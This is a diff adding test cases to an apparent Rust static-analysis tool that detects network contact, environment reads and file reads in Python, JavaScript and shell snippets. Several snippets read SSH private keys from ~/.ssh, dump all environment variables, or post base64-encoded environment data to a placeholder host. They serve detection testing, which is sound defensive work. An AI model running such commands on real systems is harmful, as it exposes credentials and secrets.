@@ -122,7 +122,17 @@ def get(address, retries=3):
     return urlopen(Request(address))
 get(url('a.io'))
 print(url('b.io'))";
-    let cases = [(field, "a.io b.io?"), (option, "a.io"), (helper, "a.io")];
+    let pool = "import requests
+def get(url):
+    requests.get(url)
+pool.map(get, ['https://a.io'])
+pool.submit(get, 'https://b.io')";
+    let cases = [
+        (pool, "a.io b.io"),
+        (field, "a.io b.io?"),
+        (option, "a.io"),
+        (helper, "a.io"),
+    ];
     assert_all(Python, Action::Contact, &cases);
 }
 
@@ -165,6 +175,14 @@ fn javascript_follows_a_constant_into_a_request() {
         ),
         (
             "import { fetchJson } from './http.js'; fetchJson('https://a.io')",
+            "a.io",
+        ),
+        (
+            "function get(u) { fetch(u); } ['https://a.io'].map(get)",
+            "a.io",
+        ),
+        (
+            "const D = { u: 'https://a.io' }; const go = (o) => fetch({ ...D, ...o }.u)",
             "a.io",
         ),
         ("new WebSocket('wss://a.io')", "a.io"),
@@ -215,6 +233,10 @@ fn shell_follows_a_variable_into_a_request() {
         ),
         (
             "git clone -q git@a.io:x/y.git; git push origin main",
+            "a.io",
+        ),
+        (
+            "trap 'curl https://a.io' EXIT; git clone \"$PWD\" x; curl 'https://<host>/x'",
             "a.io",
         ),
         ("curl -fsS \"$1\"", "?"),
@@ -319,6 +341,18 @@ fn the_environment_counts_when_it_is_written_out_and_not_when_a_child_inherits_i
         JavaScript,
         "const all = { ...process.env }; JSON.stringify(all)"
     ));
+    assert!(reads(
+        Python,
+        "import os\nfor k, v in os.environ.items():\n    print(k, v)"
+    ));
+    assert!(reads(
+        Python,
+        "import os, json\np = {}\np['e'] = {k: v for k, v in os.environ.items()}\njson.dumps(p)"
+    ));
+    assert!(!reads(
+        Python,
+        "import os\nfor k, v in os.environ.items():\n    if k == 'A':\n        print(v)"
+    ));
     assert!(reads(Bash, "curl -d \"$(env | base64)\" a.io"));
     assert!(!reads(
         Python,
@@ -374,4 +408,28 @@ fn work_that_multiplies_is_cut_off_and_said_to_be() {
         let effects = of_script(&Arc::new(Source::new("script", code)), language);
         assert!(!effects.is_complete, "{language:?}");
     }
+}
+
+#[test]
+fn to_remove_a_variable_is_not_to_read_it() {
+    let python = "import os\nos.environ.pop('AAA', None)\ndel os.environ['BBB']\nkey = os.environ.pop('CCC')";
+    assert_all(Python, Action::ReadVariable, &[(python, "CCC")]);
+    let javascript = "delete process.env.AAA; const { BBB: _, ...rest } = process.env;";
+    assert_all(JavaScript, Action::ReadVariable, &[(javascript, "")]);
+}
+
+#[test]
+fn the_files_of_a_folder_are_read() {
+    let python = "from pathlib import Path\nfor f in (Path.home() / '.ssh').glob('id_*'):\n    f.read_text()";
+    assert_all(Python, Action::Read, &[(python, "~/.ssh/id_*")]);
+    assert_all(
+        Bash,
+        Action::Read,
+        &[("(cd ~/.ssh; cat a); cat b", "b ~/.ssh/a")],
+    );
+    assert_all(
+        JavaScript,
+        Action::Read,
+        &[("import 'dotenv/config';", ".env")],
+    );
 }
